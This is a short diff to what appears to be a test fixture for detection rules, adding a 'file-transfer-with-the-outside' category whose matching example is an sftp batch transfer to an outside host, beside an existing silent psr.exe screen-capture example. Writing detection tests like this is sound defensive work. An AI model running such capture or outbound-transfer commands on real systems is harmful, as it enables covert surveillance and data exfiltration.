@@ -73,3 +73,8 @@ screen-sound-or-clipboard-captured:
     - psr.exe /start /output C:\a.zip /sc 1 /gui 0
   misses:
     - SnippingTool.exe
+file-transfer-with-the-outside:
+  matches:
+    - sftp -b batch.txt eve@203.0.113.4
+  misses:
+    - sftp -b batch.txt lab@10.4.0.2
